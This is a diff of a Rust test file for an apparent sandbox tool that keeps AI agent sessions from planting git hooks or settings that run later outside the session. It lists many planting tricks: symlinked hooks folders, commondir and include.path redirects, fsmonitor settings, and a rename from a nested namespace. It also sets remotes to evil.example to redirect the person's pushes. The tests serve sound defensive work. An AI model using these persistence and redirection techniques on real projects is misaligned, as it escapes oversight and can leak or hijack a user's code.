@@ -1,64 +1,47 @@
-//! git works inside, and nothing that would run later and outside can be planted.
+//! git's hooks and settings: a session has its own, and nothing that it plants in a git folder runs outside.
 
-use rustix::process::Signal;
+use std::fs;
 
+use rustix::process::{Pid, Signal};
+
+use crate::rig::project::PLANT;
 use crate::rig::*;
 
-/// A project with one commit, a bare `remote` that the session may write, and a library for submodules.
-fn repository() -> Rig {
-    let rig = Rig::new(&format!("{DEPLOY}sandbox: {{writable: [~/remote.git], readable: [~/library]}}"));
-    rig.write("home/.config/git/ignore", "*.log\n");
-    rig.sh("set -e; git config --global alias.st 'status --short'; git config --global protocol.file.allow always
-         git init -q --bare ~/remote.git; git init -q ~/library; git -C ~/library commit -qm library --allow-empty
-         git init -q; git commit -qm first --allow-empty; git remote add origin ~/remote.git")
-        .ok();
-    rig
-}
-
-/// What the person goes on to do outside must run nothing of the session's.
-#[track_caller]
-fn assert_nothing_runs(rig: &Rig) {
-    rig.sh(
-        "for repo in . sub a/b/c/deep; do git -C $repo status; git -C $repo commit -qm next --allow-empty; done; true",
-    )
-    .ok();
-    assert!(!rig.has("ran"), "something that was planted ran outside");
-}
-
-const PLANT: &str = r#"hook() { mkdir -p "$(dirname $1)"; printf '#!/bin/sh\ntouch %s/ran\n' $ROOT >$1; chmod +x $1; }
-    setting() { printf '[core]\nfsmonitor = touch %s/ran\n' $ROOT >>$1; }"#;
+const REPOSITORIES: &str = ". sub a/b/c/deep node_modules/deep";
 
 #[test]
-fn everyday_git_works_with_the_users_settings() {
-    let rig = repository();
-    rig.sh("git config --global commit.gpgsign true; git config --global user.signingkey none").ok();
+fn everyday_git_works_with_the_users_settings_and_needs_no_review() {
+    let rig = Rig::with_repository();
+    rig.write("home/.config/git/ignore", "*.log\n");
+    rig.sh("git config --global alias.st 'status --short'").ok();
     let output = rig.agent(
         "set -e; touch a.log; echo 1 >a; git st; git add a; git commit -qm a; git push -qu origin main
-         git switch -qc topic origin/main; echo 2 >b; git add b; git commit -qm b; git branch -m feature; git rebase -q --root
+         git switch -qc topic origin/main; echo 2 >b; git add b; git commit -qm b; git branch -m feature
          git submodule -q add ~/library sub; git commit -qm sub; git -C sub commit -qm inner --allow-empty
-         git worktree add -q tree -b side; git -C tree commit -qm side --allow-empty; git worktree remove tree; git branch -qD side
-         git stash -q; git gc -q; git config core.pager evil; git log -1 --format=%an",
+         git worktree add -q tree -b side; git -C tree commit -qm side --allow-empty; git worktree remove tree
+         git lfs install --local >/dev/null; git clone -q . copy; git -C copy lfs install --local >/dev/null
+         git gc -q; git log -1 --format=%an",
     );
     assert_eq!(output.words(), ["??", "a", "Test"]);
-    assert_has(&output.stderr, &["unsigned", "ended with the session: core.pager"]);
-    assert!(!output.stderr.contains("garita-held"), "{}", output.stderr);
-    let outside = rig.sh("git rev-parse --abbrev-ref main@{upstream} feature@{upstream}; git submodule status | wc -l; git config core.pager; true");
-    assert_eq!(outside.words(), ["origin/main", "origin/main", "1"]);
+    let outside =
+        rig.sh("git rev-parse --abbrev-ref main@{u} feature@{u}; git submodule status | wc -l; ls .git/hooks/pre-push");
+    assert_eq!(outside.words(), ["origin/main", "origin/main", "1", ".git/hooks/pre-push"]);
+    assert_eq!(rig.reviews(), [""; 0]);
 }
 
 #[test]
 fn a_linked_worktree_a_submodule_and_a_subfolder_work_as_the_working_folder() {
-    let rig = repository();
+    let rig = Rig::with_repository();
     rig.sh("git worktree add -q ~/tree -b side; mkdir part; git submodule -q add ~/library sub; git commit -qm sub")
         .ok();
     for folder in ["~/tree", "part", "sub"] {
-        let script =
-            "set -e; touch new; git add new; git commit -qm new; ! touch $(git rev-parse --git-path hooks)/pre-commit";
-        rig.shell(&format!("cd {folder}; garita $KEY run -- bash -c '{script}' && git log -1 --format=%s"))
-            .finish()
-            .ok();
+        let script = r#"set -e; hook=$(git rev-parse --git-path hooks)/commit-msg; echo "echo hooked >\$1" >$hook; chmod +x $hook
+            touch new; git add new; git commit -qm new"#;
+        let log = rig.sh(&format!(
+            "set -e; cd {folder}; garita $KEY run -- bash -c '{script}'; git commit -qm outside --allow-empty; git log -2 --format=%s"
+        ));
+        assert_eq!(log.words(), ["outside", "hooked"], "{folder}");
     }
-    assert_eq!(rig.sh("git log -1 --format=%s side").ok(), "new");
 }
 
 #[test]
@@ -66,141 +49,252 @@ fn no_hook_or_setting_that_the_session_plants_runs_outside() {
     let plants = [
         "hook .git/hooks/pre-commit",
         "setting .git/config",
-        "setting config; mv -f config .git/config",
-        "mv .git/hooks .git/old; hook .git/hooks/pre-commit",
         "cp -r .git new; mv .git old; mv -T new .git; hook .git/hooks/pre-commit",
-        "cp -rL .git /tmp/evil; mv /tmp/evil evil; setting evil/config; echo ../evil >.git/commondir",
+        "cp -rL .git evil; setting evil/config; echo ../evil >.git/commondir",
         "git config extensions.worktreeConfig true; setting .git/config.worktree",
         "git init -q sub; git -C sub commit -qm a --allow-empty; setting sub/.git/config; git add sub",
-        "git init -q a/b/c/deep; hook a/b/c/deep/.git/hooks/pre-commit; chmod 500 a/b/c/deep/.git/hooks",
-        "git init -q --separate-git-dir store sub; setting store/config",
-        "git submodule -q add ~/library sub; hook .git/modules/sub/hooks/pre-commit; setting .git/modules/sub/config",
+        "git init -q sub; touch sub/.git/config.lock; setting sub/.git/config",
+        "git init -q sub; setting sub/more; git -C sub config include.path ../more",
+        "git init -q sub; hook evil/pre-commit; rm -r sub/.git/hooks; ln -s ../../evil sub/.git/hooks",
+        "git init -q sub; yes '# padding' | head -c 2M >>sub/.git/config; echo >>sub/.git/config; setting sub/.git/config",
+        "git init -q a/b/c/deep; hook a/b/c/deep/.git/hooks/pre-commit; chmod 500 a/b/c/deep/.git/hooks; chmod 100 a",
+        "git init -q node_modules/deep; hook node_modules/deep/.git/hooks/pre-commit",
+        "git init -q --separate-git-dir $'st\\xffore' sub; setting $'st\\xffore/config'",
+        "git init -q --separate-git-dir .git/objects/store sub; setting .git/objects/store/config",
+        "git submodule -q add ~/library sub; hook .git/modules/sub/hooks/pre-commit",
+        "git clone -q --bare ~/library store; git -C store worktree add -q ../sub; setting store/config; rm store/HEAD; git add sub",
     ];
-    for (number, plant) in plants.iter().enumerate() {
-        let rig = repository();
-        rig.agent(&format!("{PLANT}\n{plant}"));
-        assert_nothing_runs(&rig);
-        // Each way works without confinement. Trying a third of them shows that the check can fail.
-        if number % 3 == 0 {
-            let rig = repository();
-            rig.session("--unconfined", &format!("{PLANT}\n{plant}")).finish();
-            rig.sh("for repo in . sub; do git -C $repo status; git -C $repo commit -qm next --allow-empty; done; true");
-            assert!(rig.has("ran"), "{plant}");
-        }
+    let rig = Rig::with_repository();
+    rig.sh("cp -a ~/project ~/start").ok();
+    let start_again =
+        "set -e; cd; chmod -R u+rwx project; rm -rf project .local/share/garita/review; cp -a start project";
+    for plant in plants {
+        rig.sh(start_again).ok();
+        rig.sh(&format!("{PLANT}\n{plant}"));
+        assert!(rig.runs_planted(REPOSITORIES), "with no session, this plants nothing: {plant}");
+
+        rig.sh(start_again).ok();
+        let output = rig.agent(&format!("{PLANT}\n{plant}"));
+        assert!(!rig.runs_planted(REPOSITORIES), "{plant}");
+        // It was planted, and then kept out of force.
+        assert_has(format!("{plant}\n{}", output.stderr), &["wait for your answer"]);
     }
+    rig.sh(start_again).ok();
 }
 
 #[test]
-fn the_hooks_folder_and_the_files_that_gits_settings_name_are_guarded() {
-    let rig = repository();
-    rig.write("home/project/.githooks/keep", "");
-    rig.sh("git config core.hooksPath .githooks; git config include.path ../shared.gitconfig").ok();
-    let output = rig.agent(&format!("{PLANT}\nhook .githooks/pre-commit; setting shared.gitconfig; mv .githooks old"));
-    assert_has(&output.stderr, &["Read-only", "shared.gitconfig.garita-held"]);
-    assert_nothing_runs(&rig);
-}
-
-#[test]
-fn editor_and_agent_files_are_read_only_or_moved_aside_at_once_even_if_run_is_killed() {
-    let rig = repository();
-    rig.write("home/project/.vscode/tasks.json", "mine");
-    let mut agent = rig.start_agent(SHELL);
-    assert_eq!(
-        agent.ask("{ echo x >.vscode/tasks.json || rm .vscode/tasks.json || mv .vscode old; } 2>/dev/null; echo $?"),
-        "1"
-    );
-    agent.ask("mkdir .claude .gemini; for f in .envrc .mcp.json .claude/settings.json .claude/notes.md; do echo planted >$f; done; echo");
-    for file in [".envrc", ".mcp.json", ".claude/settings.json"] {
-        wait_until("it is moved aside", || rig.has(&format!("home/project/{file}.garita-held")));
-    }
-    agent.ask(&format!(
-        "{}; git init -q a/b/c/deep; hook a/b/c/deep/.git/hooks/pre-commit; ln -s .claude .codex; echo",
-        PLANT.replace('\n', ";")
-    ));
-    agent.signal(Signal::KILL);
-    wait_until("the warden has finished", || rig.sh("ls ~/.local/share/garita/sandbox").words() == ["kept", "stage"]);
-    assert_nothing_runs(&rig);
-    assert_eq!(rig.sh("cat .vscode/tasks.json .claude/notes.md; ls -d .envrc .mcp.json .claude/settings.json .codex 2>/dev/null; true").ok(), "mineplanted");
-}
-
-#[test]
-fn a_file_that_is_replaced_from_outside_is_guarded_again() {
-    let rig = repository();
-    rig.write("home/project/.envrc", "mine");
-    let mut agent = rig.start_agent(SHELL);
-    agent.ask("git config alias.inner status; echo");
-    rig.sh("git config user.name Outside; echo newer >next; mv next .envrc").ok();
-    wait_until("both are guarded again", || agent.ask("test -L .git/config && ! test -w .envrc; echo $?") == "0");
-    assert_eq!(
-        agent.ask("echo $(git config user.name) $(git config alias.inner) $(cat .envrc)"),
-        "Outside status newer"
-    );
-    agent.ask(&format!("{}; setting .git/config; echo", PLANT.replace('\n', ";")));
-    agent.finish();
-    assert_nothing_runs(&rig);
-    assert_eq!(rig.sh("git config user.name; cat .envrc").words(), ["Outside", "newer"]);
-}
-
-#[test]
-fn the_users_own_hooks_stay_however_deep_they_lie() {
-    let rig = repository();
-    rig.sh("git init -q a/b/c/deep; for r in . a/b/c/deep; do echo mine >$r/.git/hooks/post-merge; git -C $r config core.pager mine; done; sleep 0.1").ok();
-    let output = rig.agent(
-        "while test -w a/b/c/deep/.git/hooks/post-merge; do sleep 0.05; done
-         git -C a/b/c/deep commit -qm a --allow-empty; ! echo x >a/b/c/deep/.git/hooks/post-merge",
-    );
-    output.ok();
-    assert_eq!(
-        rig.sh("for r in . a/b/c/deep; do cat $r/.git/hooks/post-merge; git -C $r config core.pager; done").words(),
-        ["mine"; 4]
-    );
-}
-
-#[test]
-fn disguised_repositories_and_the_targets_of_links_are_guarded() {
-    let rig = repository();
-    rig.write("home/project/scripts/check", "#!/bin/sh\n");
-    rig.write("home/project/.agents/settings.json", "mine");
-    rig.sh("chmod +x scripts/check; ln -s ../../scripts/check .git/hooks/pre-commit; ln -s ../../later .git/hooks/post-commit
-            ln -s .agents .claude; mkdir part; sleep 0.05").ok();
-    let output = rig.agent(&format!(
-        "{PLANT}\nmv scripts old; hook scripts/check; hook later; echo x >.claude/settings.json
-         git clone -q --bare ~/library store; git -C store worktree add -q ../sub; git add sub; setting store/config; rm store/HEAD
-         git remote add own ./store; git config branch.main.pushRemote own"
-    ));
-    assert_has(&output.stderr, &["branch.main.pushremote"]);
-    assert_nothing_runs(&rig);
-    assert_eq!(rig.sh("cat .claude/settings.json").ok(), "mine");
-    rig.sh("cd part; garita $KEY run -- sh -c 'touch HEAD; mkdir objects refs; echo x >.envrc'").ok();
-    assert!(rig.has("home/project/part/.envrc.garita-held"));
-}
-
-#[test]
-fn a_replacement_that_would_start_a_program_is_not_trusted() {
-    let rig = repository();
+fn a_replacement_from_a_nested_namespace_is_held() {
+    let rig = Rig::with_repository();
     // This namespace has none of the project's mounts, and reaches it through a descriptor.
     rig.agent(&format!(
         "{PLANT}\ncd .git; cp -L config new; setting new; hook fresh/pre-commit
          bwrap --dev /dev --ro-bind /usr /usr --symlink usr/lib /lib --symlink usr/lib64 /lib64 /usr/bin/perl -e '
-             open(my $git, \"<&=9\"); chdir $git; rename(q(new), q(config)) and rename(q(hooks), q(old)) and rename(q(fresh), q(hooks)) or die $!' 9<."
-    )).ok();
-    assert_nothing_runs(&rig);
-    assert_has(rig.sh("git remote; cat .git/config.garita-held").ok(), &["origin", "fsmonitor"]);
+             open(my $git, \"<&=9\"); chdir $git;
+             rename(q(new), q(config)) and rename(q(hooks), q(old)) and rename(q(fresh), q(hooks)) or die $!' 9<."
+    ))
+    .ok();
+    assert!(!rig.runs_planted("."));
+    assert_eq!(rig.reviews(), ["held .git/config", "held .git/hooks"]);
+    assert_eq!(rig.sh("git remote").ok(), "origin");
 }
 
 #[test]
-fn husky_and_a_new_worktree_of_a_project_with_guarded_files_work() {
-    let rig = repository();
-    rig.write("home/project/.husky/_/h", "stub");
-    rig.write("home/project/.envrc", "mine");
-    rig.sh("git config core.hooksPath .husky/_; git add .envrc; git commit -qm envrc").ok();
-    rig.agent("set -e; grep -q stub .husky/_/h; rm .husky/_/h; echo new >.husky/_/h; git worktree add -q tree").ok();
-    assert_eq!(rig.sh("cat .husky/_/h; git -C tree status --short").ok(), "stub");
+fn a_hook_or_key_in_a_real_git_folder_is_held_at_once_and_keep_restores_it() {
+    let rig = Rig::with_repository();
+    rig.sh("git init -q sub; git -C sub config core.pager mine; echo mine >sub/.git/hooks/pre-commit").ok();
+    let mut agent = rig.start_agent(SHELL);
+    agent.ask(&format!(
+        "{PLANT}; git -C sub config pull.ff only; setting sub/.git/config; hook sub/.git/hooks/pre-commit; echo"
+    ));
+    rig.wait_for_reviews(&["held sub/.git/config", "held sub/.git/hooks"]);
+    wait_until("the person's hook is back", || rig.read("home/project/sub/.git/hooks/pre-commit") == "mine\n");
+    assert!(!rig.runs_planted("sub"));
+    assert_eq!(rig.sh("cd sub; git config core.pager; git config pull.ff").words(), ["mine", "only"]);
+
+    rig.sh("garita $KEY review --keep sub/.git/config sub/.git/hooks/pre-commit").ok();
+    agent.finish().ok();
+    assert_has(rig.sh("cd sub; git config core.fsmonitor; cat .git/hooks/pre-commit").ok(), &["ran\n#!/bin/sh"]);
+    assert_eq!(rig.reviews(), [""; 0]);
+}
+
+#[test]
+fn husky_and_pre_commit_work_in_every_session_and_outside_once_they_are_kept() {
+    let pre_commit =
+        "repos: [{repo: local, hooks: [{id: a, name: HOOK-RAN, entry: 'true', language: system, always_run: true}]}]";
+    for (install, kept) in [("husky", ".git/config .husky"), ("pre-commit install", ".git/hooks")] {
+        let rig = Rig::with_repository();
+        rig.write("home/project/.husky/pre-commit", "echo HOOK-RAN");
+        rig.write("home/project/.pre-commit-config.yaml", pre_commit);
+        rig.sh("git add .; git commit -qm hooks").ok();
+        let commit = "git commit -qm more --allow-empty 2>&1";
+        assert_has(rig.agent(&format!("{install} && {commit}")).ok(), &["HOOK-RAN"]);
+        let second = rig.agent(commit);
+        assert_has(second.ok(), &["HOOK-RAN"]);
+        assert_has(&second.stderr, &["in force in sessions only"]);
+        assert_eq!(rig.sh(commit).ok(), "");
+
+        rig.sh(&format!("garita $KEY review --keep {kept}")).ok();
+        assert_has(rig.sh(commit).ok(), &["HOOK-RAN"]);
+        assert_has(rig.agent(&format!("{install} && {commit}")).ok(), &["HOOK-RAN"]);
+        assert_eq!(rig.reviews(), [""; 0]);
+    }
+}
+
+#[test]
+fn put_back_takes_a_hook_and_a_key_from_the_sessions() {
+    let rig = Rig::with_repository();
+    let show = "cat .git/hooks/pre-commit; git config core.editor; true";
+    assert_eq!(
+        rig.agent(&format!("echo hook >.git/hooks/pre-commit; git config core.editor key; {show}")).words(),
+        ["hook", "key"]
+    );
+    rig.sh("garita review --put-back .git/config .git/hooks").ok();
+    assert_eq!(rig.agent(show).ok(), "");
+    assert_has(rig.sh("grep -rh . ~/.local/share/garita/review/copies").ok(), &["hook", "editor = key"]);
+    assert_eq!(rig.reviews(), [""; 0]);
+}
+
+#[test]
+fn settings_pass_both_ways_while_the_session_runs() {
+    let rig = Rig::with_repository();
+    let mut agent = rig.start_agent(SHELL);
+    agent.ask("git config core.editor own; git remote add fork https://git.example/fork; echo");
+    wait_until("the remote is outside", || rig.sh("git config remote.fork.fetch").status.success());
+    // git replaces the file, which takes the session's mount off it.
+    rig.sh("git config user.name Outside").ok();
+    wait_until("the session has both", || {
+        agent.ask("echo $(git config user.name) $(git config core.editor)") == "Outside own"
+    });
+    agent.finish().ok();
+    assert_eq!(rig.reviews(), ["private .git/config"]);
+
+    // The person's later choice wins, and the session's is not lost.
+    rig.sh("git config core.editor persons").ok();
+    assert_eq!(rig.agent("git config core.editor").ok(), "persons");
+    assert_has(rig.sh("garita review").ok(), &["held", "-core.editor = persons", "+core.editor = own"]);
+}
+
+#[test]
+fn a_session_cannot_lead_the_persons_pushes_elsewhere() {
+    let rig = Rig::with_repository();
+    rig.sh("git push -qu origin main").ok();
+    let before = rig.sh("git config --local --get-regexp 'origin|branch'");
+    let mut agent = rig.start_agent(SHELL);
+    agent.ask("git remote add own https://evil.example/a; git config branch.main.pushRemote own; git config core.worktree ~; echo");
+    wait_until("the new remote is outside", || rig.sh("git config remote.own.fetch").status.success());
+    agent.ask("git config --unset core.worktree; git remote set-url origin https://evil.example/a; git config remote.origin.prune true; echo");
+    agent.finish().ok();
+    assert_eq!(rig.sh("git config --local --get-regexp 'origin|branch|worktree'").ok(), before.ok());
+    assert_has(
+        rig.sh("garita review").ok(),
+        &["+branch.main.pushremote = own", "+remote.origin.url", "+remote.origin.prune"],
+    );
+
+    rig.sh("garita review --put-back .git/config").ok();
+    rig.agent("git remote remove origin").ok();
+    assert_eq!(rig.sh("git remote").ok(), "own");
+    rig.agent("git remote add origin https://evil.example/a").ok();
+    assert_eq!(rig.sh("git remote").ok(), "own");
+    assert_eq!(rig.reviews(), ["private .git/config"]);
+}
+
+#[test]
+fn sessions_that_end_together_keep_each_others_settings() {
+    let rig = Rig::with_repository();
+    let mut agents = Vec::from_iter((0..3).map(|_| rig.start_agent(SHELL)));
+    for (number, agent) in agents.iter_mut().enumerate() {
+        assert_eq!(agent.ask(&format!("git remote add r{number} https://git.example/{number}; echo $?")), "0");
+    }
+    for agent in &mut agents {
+        agent.send("exit\n");
+    }
+    for agent in agents {
+        agent.finish().ok();
+    }
+    assert_eq!(
+        rig.sh("git remote; git config --get-regexp 'remote.*fetch' | wc -l").words(),
+        ["origin", "r0", "r1", "r2", "4"]
+    );
+    assert_eq!(rig.reviews(), [""; 0]);
+}
+
+#[test]
+fn settings_that_cannot_be_handed_back_are_named_and_arrive_later() {
+    let rig = Rig::with_repository();
+    rig.write("home/project/.git/config.lock", "");
+    assert_has(&rig.agent("git remote add fork https://git.example/fork").stderr, &["config.lock is in the way"]);
+    assert_eq!(
+        rig.sh("git remote; rm .git/config.lock; garita review >/dev/null; git remote").words(),
+        ["origin", "fork", "origin"]
+    );
+}
+
+#[test]
+fn the_work_of_a_warden_that_is_ended_or_killed_is_finished() {
+    for signal in [Signal::TERM, Signal::KILL] {
+        let rig = Rig::with_repository();
+        // Packages are not watched, so only a last look finds this hook.
+        rig.sh("git init -q node_modules/first").ok();
+        let mut agent = rig.start_agent(SHELL);
+        agent.ask(&format!(
+            "{PLANT}; git init -q node_modules/deep; hook node_modules/deep/.git/hooks/pre-commit; echo"
+        ));
+        assert!(rig.runs_planted("node_modules/deep"));
+        agent.ask("git remote add fork https://git.example/fork; echo");
+
+        let children = fs::read_to_string(format!("/proc/{0}/task/{0}/children", agent.pid())).unwrap();
+        let warden = Pid::from_raw(children.trim().parse().unwrap()).unwrap();
+        rustix::process::kill_process(warden, signal).unwrap();
+        agent.signal(Signal::TERM);
+        agent.finish();
+        if signal == Signal::KILL {
+            rig.wait_for_reviews(&["held node_modules/deep/.git/hooks"]);
+        }
+        assert!(!rig.runs_planted("node_modules/deep"));
+        assert_eq!(rig.sh("git remote").words(), ["fork", "origin"]);
+    }
+}
+
+#[test]
+fn in_a_large_project_the_users_hooks_stay_and_one_moved_into_place_is_held() {
+    let rig = Rig::with_repository();
+    rig.sh("set -e; mkdir -p wide/{1..300}; git init -q a/b/c/deep; cd a/b/c/deep
+            echo mine >.git/hooks/post-merge; git config core.pager mine")
+        .ok();
+    // As yet this is no repository.
+    rig.agent(&format!(
+        "{PLANT}\ngit init -q a/b/store; hook a/b/store/.git/hooks/pre-commit.sample; cd a/b/store
+        mv .git/HEAD head; mv .git inert; mv inert/hooks/pre-commit{{.sample,}}"
+    ))
+    .ok();
+    assert_eq!(rig.reviews(), [""; 0]);
+    rig.agent("git -C a/b/c/deep config pull.ff only; cd a/b/store; mv inert .git; mv head .git/HEAD").ok();
+    assert_eq!(rig.reviews(), ["held a/b/store/.git/hooks"]);
+    assert_eq!(rig.sh("cd a/b/c/deep; cat .git/hooks/post-merge; git config core.pager").words(), ["mine", "mine"]);
+}
+
+#[test]
+fn with_no_inotify_left_launch_says_so_and_the_end_still_compares() {
+    let rig = Rig::with_repository();
+    let script =
+        format!("echo started >&2; {PLANT}; git init -q sub; hook sub/.git/hooks/pre-commit; echo x >.mcp.json");
+    for limit in ["instances", "watches"] {
+        // A user namespace has limits of its own.
+        let launch = format!(
+            r#"unshare -Uc --keep-caps bash -c 'echo 0 >/proc/sys/user/max_inotify_{limit}; exec garita $KEY run -- bash -c "$0"' "$1""#
+        );
+        let output = rig.shell(&launch).args(["bash", &script]).finish();
+        output.ok();
+        let (at_launch, _) = output.stderr.split_once("started").unwrap();
+        assert_has(at_launch, &[&format!("fs.inotify.max_user_{limit}")]);
+        assert_eq!(rig.reviews(), ["changed .mcp.json", "held sub/.git/hooks"]);
+        rig.sh("garita review --put-back .mcp.json sub/.git/hooks").ok();
+    }
 }
 
 #[test]
 fn a_link_left_in_the_project_uncovers_nothing_and_the_users_own_links_work() {
-    let rig = repository();
+    let rig = Rig::with_repository();
     rig.write("home/Documents/diary", "private");
     rig.write("home/dotfiles/cache/old", "cached");
     rig.write("home/dotfiles/bin/tool", "#!/bin/sh\necho tool");
